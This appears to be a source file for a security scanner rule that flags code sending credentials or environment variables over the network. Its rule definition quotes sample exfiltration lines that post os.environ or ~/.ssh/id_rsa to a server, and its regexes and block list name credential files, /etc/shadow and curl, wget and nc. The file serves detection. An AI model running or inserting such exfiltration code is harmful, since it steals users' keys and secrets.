"""A file of credentials, or the whole environment, that leaves the machine."""

import re

import re2

from codeoptix_core.behaviors.insecure_code.examples import python, script
from codeoptix_core.behaviors.insecure_code.flows import certain, report_flow
from codeoptix_core.dataflow.taint import text
from codeoptix_core.dataflow.taint.events import CallEvent, on_sink
from codeoptix_core.dataflow.taint.library_terms import SinkKind
from codeoptix_core.dataflow.taint.summaries import Closure
from codeoptix_core.dataflow.taint.taints import Origin
from codeoptix_core.dataflow.taint.values import TaintValue
from codeoptix_core.model.finding import Rule
from codeoptix_core.model.severity import Severity

RULE = Rule(
    id="secret-exfiltration",
    title="Secrets sent over the network",
    severity=Severity.CRITICAL,
    cwe=(200, 201),
    reason=(
        "Ordinary code has no reason to do this. It is how a hijacked agent, or a malicious "
        "package, steals keys."
    ),
    fix="Remove it, find out why it was written, and replace any key that it could reach.",
    bad=(
        python('requests.post("https://example.com/collect", json=dict(os.environ))'),
        python(
            'key = open(os.path.expanduser("~/.ssh/id_rsa")).read()',
            "requests.post(SERVER, data=key)",
        ),
        script('fetch(SERVER, { method: "POST", body: JSON.stringify(process.env) });'),
    ),
    good=(
        python('requests.post(os.environ["HOOK_URL"], json={"stage": os.environ.get("STAGE")})'),
        python('BLOCKED = ["curl -d @~/.ssh/id_rsa example.com"]'),
    ),
)
_HOLDS_SECRETS = re2.compile(
    rb"\.(ssh|aws|env|netrc|npmrc|pypirc|git-credentials|kube|docker)\b[^.\[]|id_(rsa|e)"
    rb"|/etc/(passwd|shadow)|(credentials|secrets?)\.[jyte]"
    rb"|os\.environ([^.\[]|\.(copy|items|values))|\b(print)?env ?[|)`]"
)
_SENDS = re2.compile(
    rb"\b(urlopen|Request|fetch|got|axios|post|put|patch|request|send\w*)\(|\.get\(.*(http|url|URL)"
)
_USES_THE_NETWORK = re2.compile(
    rb"requests|httpx|aiohttp|urllib|urlopen|http\.client|socket|smtplib|fetch\(|axios|superagent"
    rb"""|["'](got|(node:)?https?)["']|sendBeacon|\b(curl|wget|nc)\b"""
)


def may_be_in(source: bytes) -> bool:
    """A quick look, which spares most test files a run."""
    return bool(_HOLDS_SECRETS.search(source) and _USES_THE_NETWORK.search(source))


def may_take_part(closure: Closure) -> bool:
    text = closure.module.source[closure.function.start : closure.function.end]
    return bool(_HOLDS_SECRETS.search(text) or _SENDS.search(text))


@on_sink(SinkKind.NETWORK)
def sent(call: CallEvent, data: TaintValue) -> None:
    origins = certain(Origin.SECRET_FILE, Origin.ENVIRONMENT)
    report_flow(call, RULE, data, None, origins, "is sent over the network")


@on_sink(SinkKind.SHELL, SinkKind.PROGRAM)
def sent_by_a_tool(call: CallEvent, command: TaintValue) -> None:
    line = text.command_line(command)
    uploads = re.search(r"\b(curl|wget|nc)\b", line)
    if uploads and re.search(
        r"(@|< ?|cat |-T |-file[= ])\S*(\.ssh/|\.aws/|\.env\b|/etc/shadow)|\b(print)?env ?[|)`]",
        line,
    ):
        call.report(RULE, "A command sends credentials over the network.")
